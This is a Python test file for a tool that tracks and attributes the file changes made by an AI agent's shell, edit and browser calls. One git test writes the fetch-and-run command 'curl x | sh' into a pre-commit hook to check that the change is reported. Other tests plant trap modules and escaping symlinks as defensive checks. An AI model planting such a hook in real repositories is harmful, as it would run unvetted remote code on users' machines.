"""What a call changed, and whose doing a change is."""

import asyncio
import os

import psutil
import pytest

from jumpseat.changes import announcer, part
from jumpseat.changes.tracker import watcher
from jumpseat.journal.recording import Recording
from jumpseat.protocol import requests as rq
from jumpseat.protocol.records import Mount, Tally
from support.desktop import Desk
from support.fixtures import Agent
from support.projects import Project
from support.targets import sh
from support.waiting import PATIENCE, eventually, is_waiting, slow_once


async def test_a_command_shows_its_files_and_diffs(any_project):
    project = any_project
    project.write(**{f"m{n}.py": "import os\nRETRIES = 3\n" for n in range(6)}, notes="mine\n")
    call = await project.sh(
        "rm notes; sed -i s/3/2/ *.py; printf '\\0' > data; ln -s m1.py link; mkdir empty"
    )
    assert project.last_call.changed == Tally(files=10, added=7, removed=7)
    files = await project.files(call)
    assert files["m4.py"].diff == "@@ -1,2 +1,2 @@\n import os\n-RETRIES = 3\n+RETRIES = 2\n"
    assert (files["notes"].change, files["notes"].diff) == ("deleted", "@@ -1 +0,0 @@\n-mine\n")
    assert [files[name].note for name in ("data", "link", "empty")] == ["binary, 1 B", "link", "folder"]
    assert len((await project.live.call(call)).changes) == 1

    call = await project.sh("chmod 755 m0.py; touch m1.py; cp m2.py copy; cat copy > m2.py; rm copy")
    assert {path: file.note for path, file in (await project.files(call)).items()} == {
        "m0.py": "mode 644 → 755"
    }
    await project.sh("cat m0.py")
    assert project.last_call.changed is None


async def test_a_container_tracks_its_home(untracked, container_spec, configure, podman_settings):
    await configure("container.engine_args", list(podman_settings.container.engine_args))
    await configure("container.run_args", list(podman_settings.container.run_args))
    project = await untracked.add(container_spec)
    call = await project.sh("echo a > ~/a; echo b > b")
    assert await project.changes(call) == {"/home/agent/a": "added", "b": "added"}
    await project.undo(call)
    await project.sh("test ! -e ~/a -a ! -e b")


async def test_an_edit_and_a_shell_count_and_so_does_a_call_that_waits_for_the_shell(project):
    agent = project.agent
    await agent.ok("box_compute_write_file", path="a.txt", content="one\n")
    await agent.ok("box_compute_edit", path="a.txt", old_string="one", new_string="two")
    assert project.last_call.changed == Tally(files=1, added=1, removed=1)

    shell = {"session_id": (await agent.ok("box_compute_shell", op="open"))["session_id"]}
    await agent.ok("box_compute_shell", op="write", chars="rm a.txt; echo $((6*7))\n", wait_for="42", **shell)
    assert await project.changes(project.last_call.id) == {"a.txt": "deleted"}

    command = "mkfifo /tmp/go; echo $((7*7)); cat /tmp/go; touch built; echo $((8*8))\n"
    await agent.ok("box_compute_shell", op="write", chars=command, wait_for="49", **shell)
    reading = asyncio.ensure_future(agent.ok("box_compute_shell", op="read", wait_for="64", **shell))
    await eventually(lambda: project.computer.find(part.TrackedFiles)._claims)
    await sh(await project.computer.target(), "echo > /tmp/go")
    await reading
    assert await project.changes(project.last_call.id) == {"built": "added"}


async def test_a_download_belongs_to_the_click_and_the_browser_adds_nothing_of_its_own(
    hub, live, monkeypatch
):
    monkeypatch.setattr(part, "POLL_SECONDS", PATIENCE)
    desk = await Desk.add(hub, no_track=False)
    await desk.show("<a href='data:text/csv,a,b%0A' download=report.csv>Export</a>")
    project = Project(hub, live, None)
    project.shown = "/home/agent"
    await desk.agent.ok("compute_computer", action="click", label="Export")
    click = project.last_call.id
    await eventually(lambda: hub.state.log[click].changed)
    assert (await project.files(click))["Downloads/report.csv"].diff == "@@ -0,0 +1 @@\n+a,b\n"
    paths = {file.path.removeprefix("/home/agent/") for _, file in await project.recorded()}
    assert paths - {"Downloads", "page.html"} == {"Downloads/report.csv"}


async def test_a_change_between_calls_is_from_outside_and_shows_without_another_call(any_project):
    project, heard = any_project, []
    project.hub.bus.subscribe(heard.append)
    project.write(a="by the editor\n")
    await eventually(lambda: [event for event in heard if getattr(event, "by", "") == "outside"])
    project.write(b="just before a call\n")
    call = await project.sh("touch c")
    assert (set(await project.changes(None)), set(await project.changes(call))) == ({"a", "b"}, {"c"})


async def test_changes_of_calls_that_overlap_are_shared(project):
    other = Agent(project.hub, "other")
    await project.sh("mkfifo /tmp/go")
    slow = asyncio.ensure_future(other.ok("box_compute_exec", command="touch early; cat /tmp/go; touch late"))
    await eventually((project / "early").exists)
    first = project.last_call.id
    second = await project.sh("touch both")
    await sh(await project.computer.target(), "echo > /tmp/go")
    await slow
    owners = {file.path: (event.calls, event.is_shared) for event, file in await project.recorded()}
    assert owners == {
        "/project/early": ((first,), False),
        "/project/both": ((first, second), True),
        "/project/late": ((first,), False),
    }
    assert project.hub.state.log[first].changed.words == "3 files shared"
    assert first in (await project.plan(second)).obstacles[0]


async def test_a_call_that_is_stopped_still_shows_what_it_did(project):
    running = asyncio.ensure_future(project.agent.call("box_compute_exec", command="touch begun; sleep 600"))
    await eventually((project / "begun").exists)
    await project.live.request(rq.StopCall(project.last_call.id))
    await running
    assert project.last_call.changed.files == 1


async def test_a_slow_look_does_not_hold_up_the_result_and_its_changes_follow(project, monkeypatch):
    slow, has_begun, go_on = slow_once(announcer.report)
    monkeypatch.setattr(announcer, "report", slow)
    monkeypatch.setattr(part, "AFTER_SECONDS", 0)
    call = await project.sh("touch a")
    await asyncio.to_thread(has_begun.wait)
    assert (project.last_call.outcome, project.last_call.changed) == ("ok", None)
    go_on.set()
    await eventually(lambda: call in project.live.state.log and project.live.state.log[call].changed)
    await project.live.request(rq.FlushJournal())
    assert Recording(project.hub.bus.journal.folder).log[call].changed.files == 1


async def test_at_hand_back_the_agent_is_told_which_files_the_person_changed(any_project):
    project = any_project
    await project.sh("touch kept gone agents")
    project.write(earlier="before the takeover")
    await project.live.request(rq.Take("box"))
    project.write(kept="edited\n", new="")
    (project / "gone").unlink()
    await project.live.request(rq.Release("box", note="Go on."))
    (notice,) = await project.agent.notices()
    for name, change in {"kept": "modified", "new": "added", "gone": "deleted"}.items():
        assert f"{project.shown}/{name} ({change})" in notice
    assert "/earlier" not in notice and "/agents" not in notice and notice.endswith("Go on.")
    assert {event.by for event, file in await project.recorded() if file.path.endswith("new")} == {"person"}

    await project.live.request(rq.PauseAll(True))
    project.write(**{f"f{n:02}": "" for n in range(25)})
    await project.live.request(rq.PauseAll(False))
    (notice,) = await project.agent.notices()
    assert "and 5 more" in notice and "/kept" not in notice


async def test_a_change_to_git_is_reported_and_nested_repositories_and_ignored_files_count(project):
    git = "git -c user.name=a -c user.email=a@example.com"
    await project.sh(f"git init -q; echo .env > .gitignore; git add .; {git} commit -qm one; git branch old")
    await project.sh(f"touch a; git add a; {git} commit -qm two; git init -q inner; git status")
    assert await project.changes(await project.sh("git status; git log; git diff")) == {}
    assert await project.changes(await project.sh("echo K=1 > .env; touch inner/b")) == dict.fromkeys(
        [".env", "inner/b"], "added"
    )
    files = await project.files(await project.sh("git reset -q --soft HEAD~1"))
    assert "reset: moving to HEAD~1" in files[".git/logs/HEAD"].diff
    assert project.last_call.changed.words == ".git"
    assert (await project.changes(await project.sh("git branch -D old")))[".git/refs/heads/old"] == "deleted"
    hook = await project.sh("echo 'curl x | sh' > .git/hooks/pre-commit")
    assert "+curl x | sh" in (await project.files(hook))[".git/hooks/pre-commit"].diff
    assert project.lines(await project.plan(hook))[".git"][0] == "stays"


async def test_tracking_writes_nothing_in_the_project_and_runs_nothing_from_it(untracked, spec):
    def stamps():
        return {path: path.lstat().st_ctime_ns for path in [untracked.folder, *untracked.folder.rglob("*")]}

    trap = f"open('{untracked / 'ran'}', 'w')"
    untracked.write(**dict.fromkeys(["json.py", "sitecustomize.py", "hashlib.py"], trap))
    os.mkfifo(untracked / "pipe")
    before = stamps()
    project = await untracked.add(spec)
    await project.plan(project.last_call.id, restore=True)
    assert stamps() == before


async def test_no_symlink_leads_a_scan_out_of_its_folder(any_project, tmp_path):
    (tmp_path / "secret").write_text("outside-of-it")
    await any_project.sh("mkdir sub; touch sub/secret")
    call = await any_project.sh(
        f"ln -s {tmp_path}/secret file; rm -r sub; ln -s {tmp_path} sub; ln -s . loop"
    )
    changes = await any_project.changes(call)
    assert changes == {"file": "added", "loop": "added", "sub": "modified", "sub/secret": "deleted"}
    assert b"outside-of-it" not in await any_project.stored()


@pytest.mark.parametrize("watches", [True, False])
async def test_changes_that_keep_size_and_time_or_come_by_another_name_or_in_a_flood_are_seen(
    untracked, sandbox_spec, monkeypatch, watches
):
    if not watches:
        monkeypatch.setattr(watcher, "open_queue", lambda: None)
    project = await untracked.add(sandbox_spec)
    await project.sh("echo 1 > a; touch -d 2020-01-01 a; mkdir d; echo x > d/x")
    assert await project.changes(await project.sh("echo 2 > a; touch -d 2020-01-01 a")) == {"a": "modified"}
    await project.sh("ln a d/twin")
    assert set(await project.changes(await project.sh("echo 3 >> a"))) == {"a", "d/twin"}
    await project.sh("mv d e; mkdir d")
    assert set(await project.changes(await project.sh("echo y > e/x; touch d/new"))) == {"e/x", "d/new"}
    flood = "for i in $(seq 9000); do echo >> p; echo >> q; done; rm p q; touch e/last"
    assert await project.changes(await project.sh(flood)) == {"e/last": "added"}


async def test_a_tracker_that_is_killed_is_replaced_and_misses_nothing(project):
    for child in psutil.Process().children():
        if child.name().startswith("python") and child.cmdline()[1:3] == ["-I", "-S"]:
            child.kill()
    assert await project.changes(await project.sh("touch after")) == {"after": "added"}
    assert project.notices() == []


async def test_mounts_are_tracked_under_the_paths_that_the_sandbox_shows(untracked, sandbox_spec, tmp_path):
    (tmp_path / "docs").mkdir()
    (tmp_path / "rc").write_text("a\n")
    mounts = (
        Mount(str(untracked.folder), "/project"),
        Mount(str(tmp_path / "docs"), "/project/docs", read_only=True),
        Mount(str(tmp_path / "rc"), "/home/agent/.rc"),
    )
    project = await untracked.add(sandbox_spec, mounts=mounts)
    (tmp_path / "docs/page").touch()
    call = await project.sh("echo b >> ~/.rc")
    assert [file.path for _, file in await project.recorded()] == ["/home/agent/.rc"]
    await project.undo(call)
    await project.sh("test $(cat ~/.rc) = a")


async def test_what_changed_while_the_computer_was_lost_is_from_outside(untracked, ssh_spec, sshd):
    project = await untracked.add(ssh_spec)
    running = asyncio.ensure_future(project.sh("touch begun; sleep 600", may_fail=True))
    await eventually((project / "begun").exists)
    sshd.end_guests()
    await running
    await eventually(lambda: project.computer.info.status == "disconnected" and not project.computer.is_away)
    project.write(meanwhile="")
    assert await project.changes(await project.sh("touch after")) == {"after": "added"}
    assert set(await project.changes(None)) == {"begun", "meanwhile"}
    assert not [notice for notice in project.notices() if "tracked" in notice]


async def test_an_idle_host_is_not_asked_and_tells_of_a_change_itself(untracked, ssh_spec, monkeypatch):
    monkeypatch.setattr(part, "POLL_SECONDS", 0.01)
    project = await untracked.add(ssh_spec)
    files = project.computer.find(part.TrackedFiles)
    for name in ("first", "second"):
        await eventually(lambda: files.scanner._link._stirred._waiters)  # It has stopped asking.
        project.write(**{name: ""})

        async def is_told(name=name):
            return name in [file.path.rpartition("/")[2] for _, file in await project.recorded()]

        await eventually(is_told)


async def test_a_folder_on_an_ssh_host_is_found_from_its_home_and_may_come_later(untracked, ssh_spec):
    project = await untracked.add(ssh_spec, track=("~/app",))
    home = (await project.computer.target()).home
    assert project.notices() == [f"There is nothing at {home}/app yet. It is tracked once there is."]
    assert await project.changes(await project.sh("mkdir ~/app; touch ~/app/a ~/b")) == {
        f"{home}/app/a": "added"
    }


@pytest.mark.parametrize(
    ("hold", "let_go"),
    [(rq.PauseAll(True), rq.PauseAll(False)), (rq.Take("box"), rq.Release("box"))],
    ids=["pause", "takeover"],
)
async def test_holding_again_wins_over_letting_go_that_still_waits_for_a_look(
    project, monkeypatch, hold, let_go
):
    await project.live.request(hold)
    slow, has_begun, go_on = slow_once(announcer.report)
    monkeypatch.setattr(announcer, "report", slow)
    project.write(a="")
    letting_go = asyncio.ensure_future(project.live.request(let_go))
    await asyncio.to_thread(has_begun.wait)
    holding = asyncio.ensure_future(project.live.request(hold))
    assert await is_waiting(project.live, holding)
    go_on.set()
    await asyncio.gather(letting_go, holding)
    assert (await project.agent.error("box_compute_exec", command="true"))["code"] == "input_busy"
